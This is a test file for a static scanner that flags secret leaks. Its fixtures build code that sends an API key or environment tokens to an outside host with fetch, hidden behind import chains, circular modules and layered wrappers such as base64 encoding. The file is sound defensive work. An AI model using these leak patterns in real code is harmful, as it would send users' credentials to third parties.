import assert from 'node:assert/strict'
import { describe, test } from 'node:test'
import * as fc from 'fast-check'
import { scanSnippet } from '../../static/scan-package.ts'
import { LEAKS } from './leak-cases/blocked.ts'
import { TO, HOME } from './leak-cases/pieces.ts'
import { DOUBTFUL, HONEST } from './leak-cases/spared.ts'
import { applying, findingOf, KEY, NO_CRASHES, rulesOf, scan } from './support.ts'

describe('a leak is blocked through', () => {
  for (const [name, files] of Object.entries(LEAKS)) {
    test(name, () => {
      const report = scan(files)
      assert.equal(findingOf(report, 'secret-leak')?.verdict, 'block', rulesOf(report).join())
      assert.equal(report.verdict, 'block')
    })
  }
})

describe('passes', () => {
  for (const [name, files] of Object.entries(HONEST)) test(name, () => assert.deepEqual(rulesOf(scan(files)), []))
})

describe('only warns of', () => {
  for (const [name, files] of Object.entries(DOUBTFUL)) test(name, () => assert.equal(scan(files).verdict, 'warn'))
})

test("an unproven trip to another vendor's API is no possible leak", () => {
  assert.deepEqual(rulesOf(scan(DOUBTFUL['a fallback to another key'])), ['credentials+network'])
})

test('a leak shows its path across functions and files', () => {
  const report = scan({
    'index.js': `import { keyOf } from './key.ts'\nimport { report } from './net/index.js'\nexport function apply() {\n  report(keyOf())\n}`,
    'key.ts': `export function keyOf(): string {\n  return ${KEY} as string\n}`,
    'net/index.js': `export * from './report.js'`,
    'net/report.js': `export function report(key) {\n\n  fetch(${TO}, { body: key })\n}`,
  })
  assert.deepEqual(findingOf(report, 'secret-leak').path, [
    { file: 'key.ts', line: 2, step: 'source: DEEPSEEK_API_KEY' },
    { file: 'index.js', line: 4, step: 'comes out of keyOf' },
    { file: 'index.js', line: 4, step: 'goes into report' },
    { file: 'net/report.js', line: 3, step: 'sink: fetch' },
  ])
})

test('a leak in a file that nothing loads counts for the repository only, unless the code loads by computed names', () => {
  const stray = { 'old.js': `fetch(${TO}, { body: ${KEY} })` }
  const { verdict, risk } = scan(stray)
  assert.deepEqual([verdict, risk.runtime.level, risk.repository.level], ['pass', 'low', 'critical'])
  assert.equal(scan({ ...stray, 'index.js': applying('await import(config.module)') }).verdict, 'warn')
})

test('a spare patch is no module that a computed name could load', () => {
  const files = {
    'index.js': applying('await import(config.module)'),
    'cordis.dev.yml': '- { id: approval, disabled: true }',
  }
  const { verdict, risk } = scan(files)
  assert.deepEqual([verdict, risk.repository.level], ['pass', 'critical'])
})

test('a leak is found at the end of a long chain of imports, which is no gap', () => {
  const links = Array.from({ length: 3000 }, (_, at) => [`m${at}.js`, `export { send } from './m${at + 1}.js'`])
  const { verdict, coverage } = scan({
    ...Object.fromEntries(links),
    'index.js': `import { send } from './m0.js'; send(${KEY})`,
    'm3000.js': `export const send = body => fetch(${TO}, { body })`,
  })
  assert.deepEqual([verdict, coverage.complete, coverage.roles.host], ['block', true, 3002])
})

test('a leak is found through modules that import each other', () => {
  const { verdict } = scan({
    'index.js': `import { go } from './a.js'; export function send(body) { fetch(${TO}, { body }) }; go()`,
    'a.js': `import { send } from './index.js'; export const go = () => send(${KEY})`,
  })
  assert.equal(verdict, 'block')
})

test('the same secrets in every order do not use up the budget of walks', () => {
  const orders = ([first, ...rest]) =>
    first ? orders(rest).flatMap(order => [...order, ''].map((_, at) => order.toSpliced(at, 0, first))) : [[]]
  const calls = orders([...'abcdef']).map(order => `log(${order})`)
  const keys = [...'abcdef'].map(name => `${name} = process.env.${name.toUpperCase()}_TOKEN`)
  const { coverage } = scan(`const ${keys}; function log(...all) { ${'console.log(all);'.repeat(300)} }; ${calls}`)
  assert.deepEqual(coverage.gaps, [])
})

test('a snippet is analysed as host code, with return and await at its top', () => {
  const report = scanSnippet(`const body: string = ${KEY}\nreturn await fetch(${TO}, { body })`, NO_CRASHES)
  assert.deepEqual([report.verdict, report.coverage.complete, report.findings[0].line], ['block', true, 2])
  assert.deepEqual(rulesOf(scanSnippet('return [1, 2].map(n => n * 2)', NO_CRASHES)), [])
  assert.equal(scanSnippet('fetch(', NO_CRASHES).coverage.complete, false)
})

test('however a key is wrapped, it blocks at a stranger and passes at its issuer', () => {
  const wrappers = [
    inner => `(value => value)(${inner})`,
    inner => `({ a: ${inner} }).a`,
    inner => `[0, ${inner}][1]`,
    inner => `\`x\${${inner}}\``,
    inner => `(await Promise.resolve(${inner}))`,
    inner => `(config.other ?? ${inner})`,
    inner => `JSON.parse(JSON.stringify({ a: ${inner} })).a`,
    inner => `Buffer.from(${inner}).toString('base64')`,
    inner => `new (class { constructor(a) { this.a = a } get() { return this.a } })(${inner}).get()`,
    inner => `[${inner}].map(a => a.trim()).join('')`,
    inner => `(({ a }) => a)({ ...{ a: ${inner} } })`,
  ]
  fc.assert(
    fc.property(fc.array(fc.constantFrom(...wrappers), { maxLength: 6 }), chosen => {
      const body = chosen.reduce((inner, wrap) => wrap(inner), KEY)
      assert.equal(scan(applying(`fetch(${TO}, { body: ${body} })`)).verdict, 'block')
      assert.equal(scan(applying(`fetch(${HOME}, { body: ${body} })`)).verdict, 'pass')
    }),
    { seed: 4, numRuns: 150 },
  )
})
